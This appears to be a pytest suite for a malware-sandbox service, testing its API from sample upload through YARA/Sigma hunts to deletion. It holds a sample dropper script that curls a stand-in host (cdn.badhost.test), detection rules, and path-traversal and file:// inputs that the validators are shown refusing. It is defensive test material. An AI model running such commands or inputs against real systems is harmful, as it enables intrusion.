"""The service's own API and Cuckoo's, from a submission to its deletion."""
import hashlib
import io
import json
import re
import zipfile

import pytest

from appliance import ROOT, SCHEMA, SOURCES, wait_until
from service import API, OPENAPI, inert, multipart, script

pytestmark = pytest.mark.any_engine

DROPPER = script("echo payload >/tmp/made; curl -s http://cdn.badhost.test/x >/dev/null && echo >/tmp/answered")
YARA = 'rule Payload { meta: level = "high" strings: $a = "payload" condition: $a and filesize < 20 }'
SIGMA = """title: Asks the bad host
id: 7f1d3c9e-0000-4000-8000-000000000001
level: critical
logsource: {product: linux, category: process_creation}
detection: {seen: {CommandLine|contains: badhost}, condition: seen}
"""


def unzip(reply):
    archive = zipfile.ZipFile(io.BytesIO(reply.body))
    with pytest.raises(RuntimeError, match="encrypted"):
        archive.read(archive.namelist()[0])
    return {name: archive.read(name, b"infected") for name in archive.namelist()}


def test_the_routes_and_their_fields_are_those_of_openapi():
    source = (ROOT / "detonator/service/api/server/routes.c").read_text()
    rows = re.findall(r'{"(\w+)", "/api/v1([^"]+)", \w+, ACCESS_(\w+), ([^,]+),', source)
    described = {(method.upper(), re.sub("{.*?}", "*", path)): operation for path, item in OPENAPI["paths"].items()
                 for method, operation in item.items() if method != "parameters"}
    assert {(method, re.sub("{.*?}", "*", path)) for method, path, *_ in rows} == set(described)
    for method, path, access, fields in rows:
        operation = described[method, re.sub("{.*?}", "*", path)]
        assert (operation.get("security") == []) == (access == "PUBLIC")
        if method == "GET":
            names = set(re.findall("[a-z]+", fields.replace("PAGE", "before limit ")))
            assert names == {parameter["name"] for parameter in operation.get("parameters", [])}


def read_everything(service, first, second):
    report = service.get(f"/tasks/{first}/report")
    SCHEMA.validate(report)
    assert (report["run"]["task"], report["sample"]["name"]) == (first, "dropper.sh")
    assert "sandbox" in service.api("GET", f"/tasks/{first}/report.html").headers["Content-Security-Policy"]
    assert service.get(f"/tasks/{first}/export/stix")["type"] == "bundle"
    assert "/tmp/answered" in str(service.get(f"/tasks/{first}/diff/{second}")["only_in_second"])
    made = hashlib.sha256(b"payload\n").hexdigest()
    assert {"path": f"dropped/{made}", "size": 8, "zipped": True} in service.get(f"/tasks/{first}/evidence")["files"]
    assert unzip(service.api("GET", f"/tasks/{first}/evidence/dropped/{made}")) == {made: b"payload\n"}
    assert list(unzip(service.api("GET", f"/tasks/{first}/sample")).values()) == [DROPPER]
    assert unzip(service.api("GET", f"/tasks/{first}/evidence.zip"))[f"task-{first}/input/sample"] == DROPPER
    assert service.api("GET", f"/tasks/{first}/evidence/events.jsonl").body.startswith(b'{"seq"')
    service.api("GET", f"/tasks/{first}/evidence/../../queue.db").refuses(404, "no such file")
    assert {"input/sample", "all evidence"} <= {line["what"] for line in service.log("downloaded")}
    for text in made.upper(), report["sample"]["md5"], "name:dropper", "tag:CASE-7", "dropp*":
        assert service.found(f"/search?q={text}") == [second, first]
    for text in "badhost.test", "hxxp://cdn[.]badhost[.]test/x", "indicator:cdn.badhost.test":
        assert second in service.found(f"/search?q={text}")
    assert service.found("/search?q=hash:badhost.test") == []
    similar = service.get(f"/search?q=similar:{first}")["tasks"]
    assert [(task["id"], task["distance"]) for task in similar] == [(second, 0)]
    assert service.call("diff", first, second).returncode == 1


def hunt_and_apply(service, receiver, first, second):
    before = service.get(f"/tasks/{first}")
    service.api("POST", "/hunts", yara="rule {").refuses(400, "yara.yar")
    service.api("POST", "/hunts", yara='include "/etc/hostname"').refuses(400, "includes another file")
    hunt = service.wait(service.api("POST", "/hunts", {"sigma": SIGMA}).json["id"], "hunts")
    assert (hunt["searched"], hunt["expired"], hunt["matched"]) == (2, 0, 2)
    assert hunt["matches"][1]["after"]["verdict"] == "malicious" != before["verdict"]
    assert service.get(f"/tasks/{first}") == before and service.get("/hunts")["hunts"][0]["id"] == hunt["id"]
    service.api("POST", f"/hunts/{hunt['id']}/cancel").refuses(409, "has ended")

    assert service.get(f"/hunts/{hunt['id']}/rules")["files"][0]["text"] == SIGMA and not service.get("/rules")["rules"]
    service.api("POST", "/hunts/99/apply").refuses(404, "there is no hunt 99")

    rule = service.commands.file("new.yml", "\ufeff" + SIGMA.replace("\n", "\r\n"))
    assert "Reports changed: 2" in service.call("hunt", "--sigma", rule, "--apply", "--server", service.url).stdout
    assert "Reports changed: 2" in service.call("hunt", "--yara", service.commands.file("p", YARA), "--apply").stdout
    assert "Reports changed: 0" in service.call("hunt", "--sigma", rule, "--apply").stdout
    assert service.get(f"/tasks/{first}/report")["verdict"]["label"] == "malicious"
    assert service.found("/search?q=rule:asks") == service.found("/search?q=payload") == [second, first]
    revised = [entry for entry in service.get(f"/tasks/{first}")["history"] if entry["event"] == "revised"]
    assert len(revised) == 2 and revised[0]["detail"]["before"]["verdict"] == before["verdict"]
    wait_until(lambda: len(receiver.notices("task.revised")) == 4)
    assert "searched: 0" in service.call("hunt", "--sigma", rule, "--since", "2199-01-01").stdout


def test_a_batch_from_its_upload_to_its_deletion(service, receiver):
    service.start(**receiver.settings)
    batch = service.api("POST", "/batches", files=[("file", "dropper.sh", DROPPER)], tags="case-7, mine").json
    second, first = (task["id"] for task in batch["tasks"])
    assert [service.wait(task)["net"] for task in (first, second)] == ["air-gapped", "simulated"]
    assert service.get("/batches")["batches"][0]["ended"] == service.get(f"/batches/{batch['id']}")["total"] == 2
    assert "/tmp/answered" in str(service.get(f"/batches/{batch['id']}/matrix")["samples"][0]["differences"])
    read_everything(service, first, second)
    hunt_and_apply(service, receiver, first, second)
    assert b'detonator_tasks{status="reported"} 2\n' in service.api("GET", "/metrics").body
    assert service.get("/status")["verdicts"]["malicious"] == 2 and service.get("/health")["status"] == "ok"

    endless = service.submit(script("sleep 500"), tag="slow", **{"real-time": "yes"})
    wait_until(lambda: "sleep 500" in str(service.get(f"/tasks/{endless}/progress")["processes"]))
    again = service.api("POST", f"/tasks/{first}/rerun", {"options": {"User": "user"}, "args": ["a b"]}).json
    assert (again["parent"], again["options"]) == (first, {"user": "user", "args": ["a b"]})
    assert again["waiting_for"] == "a free worker; it is next"
    assert service.api("POST", "/tasks/rerun?tag=case-7&net=air-gapped").json["total"] == 2
    assert service.api("POST", "/tasks/cancel?tag=mine").json == {"count": 3}
    assert service.api("POST", f"/tasks/{endless}/cancel").json["reason"] == "it was cancelled by admin"
    service.api("POST", f"/tasks/{endless}/cancel").refuses(409, "has ended")
    assert service.wait(service.submit(inert("the worker is free again")))["status"] == "reported"

    sample = service.home / "samples" / hashlib.sha256(DROPPER).hexdigest()
    assert service.api("DELETE", f"/tasks/{first}").status == 200
    assert sample.exists() and not (service.home / f"tasks/{first}").exists()
    assert service.api("DELETE", "/tasks?tag=case-7").json == {"count": 4} and not sample.exists()
    assert service.found("/tasks?status=cancelled") == [endless] and service.found("/search?q=badhost.test") == []
    assert service.log("deleted")[0]["by"] == "admin"

    for name in "report", "report.html":
        assert service.api("GET", f"/tasks/{endless}/members/1/{name}").status == 409
    for method, path in [("GET", "/openapi.yaml"), ("GET", "/alive"), ("GET", "/session"), ("POST", "/session"),
                         ("DELETE", "/session")]:
        assert service.api(method, path).status == 200
    assert service.used - {None} == {(method.upper(), path) for path, item in OPENAPI["paths"].items()
                                     for method in item if method != "parameters"
                                     and not re.search("/guests|/oidc|/comments|/overrule", path)}


def test_a_url_is_fetched_by_the_guest_alone(service):
    service.start()
    form = {"Content-Type": "application/x-www-form-urlencoded"}
    number = service.request("POST", "/tasks/create/url", 'url=hxxp://files[.]test/a"b+c', headers=form).json["task_id"]
    service.request("GET", f"/tasks/report/{number}").refuses(404, "has no report")
    task = service.wait(number)
    assert task["verdict"] == "inconclusive" and "The real URL was not fetched" in task["summary"]
    report = service.request("GET", f"/tasks/report/{number}").json
    assert report["network"]["http"][0]["uri"] == "http://files.test/a%22b%20c"
    assert report["behavior"]["processtree"][0]["children"] == []
    assert service.request("GET", f"/pcap/get/{number}").body[:4] in (b"\xd4\xc3\xb2\xa1", b"\x4d\x3c\xb2\xa1")


@pytest.mark.parametrize("service", ["reader"], indirect=True)
def test_running_what_a_url_gave_is_not_held_against_it(service):
    """The variable makes our script run the download, as it does in the lab's modes."""
    number = service.start().api("POST", "/tasks", {"url": "files.test/x86_64", "env": "RUN_DOWNLOAD=1"}).json["id"]
    assert service.wait(number)["score"] == 0
    report = service.get(f"/tasks/{number}/report")
    assert report["processes"][1]["exe"] == "/tmp/download"
    assert {found["name"]: found["incidental"] for found in report["signatures"]
            if found["level"] != "informational"} == {
        "download_chmod_run": True, "download_run": True}


def test_bad_submissions_are_refused_with_the_cause(service):
    service.start(workers=0, max_upload="100k")
    file = [("file", "a.sh", script())]
    for fields, words in [({"net": "lan"}, 'net is \\"lan\\"'), ({"timeout": "soon"}, "a number of seconds"),
                          ({"net": "full"}, "allow-full"), ({"sigma": "/etc"}, 'no field \\"sigma\\"'),
                          ({"priority": "1x"}, "whole number"), ({"env": "a\0b"}, "NUL"),
                          ({"url": "a.test"}, "one file"), ({"engine": "auto"}, "uses only")]:
        service.api("POST", "/tasks", files=file, **fields).refuses(400, words)
    service.api("POST", "/tasks", files=[("file", "a.sh", b"")]).refuses(400, "a.sh is empty")
    service.api("POST", "/tasks", {"url": "file:///etc/passwd"}).refuses(400, "http, https or ftp")
    service.api("POST", "/tasks", "{", headers={"Content-Type": "application/json"}).refuses(400, "line 1")
    whole, kind = multipart(file, {})
    service.api("POST", "/tasks", whole[:-50], headers={"Content-Type": kind}).refuses(400, "cut short")
    service.api("POST", "/tasks", files=[("file", "big", bytes(102401))]).refuses(413, "max-upload is 100k")
    bare = {"Content-Type": "application/octet-stream"}
    service.api("POST", "/tasks", iter([bytes(60000)] * 2), headers=bare).refuses(413, "too large")
    service.api("POST", "/tasks", headers={**bare, "Content-Length": str(2 ** 40)}).refuses(413, "too large")
    service.api("PUT", "/tasks").refuses(405, "PUT")
    assert service.found("/tasks") == [] and not list((service.home / "samples").iterdir())
    wait_until(lambda: not list((service.home / "scratch").iterdir()))

    task = service.api("POST", "/tasks?name=../../%ff%0a.sh", script(), headers={**bare, "Idempotency-Key": "k"}).json
    assert task["name"] == "\\xff\n.sh"
    again = service.api("POST", "/tasks", script(), headers={**bare, "Idempotency-Key": "k"})
    assert (again.status, again.json["id"]) == (200, task["id"])
    service.api("POST", "/tasks", b"other", headers={**bare, "Idempotency-Key": "k"}).refuses(409, "another request")
    assert service.request("GET", API + "/nothing").status == 404


def test_the_commands_use_the_service(service):
    assert "start it with detonator serve" in service.call("tasks", "--server", "127.0.0.1:1").stderr
    service.start()
    beside, typed = service.commands.file("beside.txt", "with "), service.commands.file("typed", "input ")
    sample = service.commands.file('a "b".sh', script('cat beside.txt -; echo "$1"'))
    result = service.call("submit", sample, "--with", beside, "--stdin", typed, "--tag", "t", "--wait", "--json",
                          "--", "a,b")
    assert result.returncode == 0, result.stderr
    assert json.loads(result.stdout)["tasks"][0]["name"] == 'a "b".sh'
    assert json.loads(service.call("analyse", 1, "--json").stdout)["run"]["stdout"] == "with input a,b\n"
    result = service.call("rerun", 1, "--image", "absent", "--wait")
    assert result.returncode == 2 and 'there is no image "absent"' in result.stderr
    result = service.call("submit", service.commands.file("empty", ""), SOURCES / "dropper.sh", "--image", "absent")
    assert result.returncode == 2 and "empty is empty" in result.stderr and "dropper.sh" in result.stdout
    listed = service.call("search", "tag:t", "--status", "Reported").stdout
    assert re.search(r'1  clean 0 +simulated +a "b".sh', listed)
    assert "submitted by admin" in service.call("tasks", 2).stdout
    assert "task 2 has no report: it is refused" in service.call("export", 2, "--format", "csv").stderr
    assert service.call("cancel", 1).returncode == 2
    assert service.call("delete", "--tag", "t").stdout == "2 tasks were deleted.\n"
    assert "set DETONATOR_TOKEN" in service.call("tasks", DETONATOR_TOKEN="").stderr
